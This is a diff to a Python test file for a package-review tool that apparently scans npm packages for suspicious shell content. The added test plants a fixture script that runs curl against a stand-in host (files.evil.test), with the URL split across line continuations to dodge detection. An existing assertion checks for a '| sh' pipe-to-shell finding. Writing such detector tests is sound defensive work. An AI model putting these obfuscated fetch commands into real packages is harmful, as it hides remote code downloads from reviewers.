@@ -313,3 +313,8 @@ def test_the_longest_path_leaves_room_for_the_answer(rea: Rea, tmp_path: Path, l
             cursor = {"cursor": record["normalized_result"]["next_cursor"]}
             quoted += str(record["normalized_result"]["findings"])
         assert "| sh" in quoted
+
+
+def test_a_url_is_read_across_a_line_continuation(rea: Rea, tmp_path: Path) -> None:
+    package = npm(tmp_path, {"a.sh": "curl https:/\\\n/files.ev\\\nil.test/x\n"}, bin="a.sh")
+    assert "files.evil.test" in json.dumps(review(rea, package))
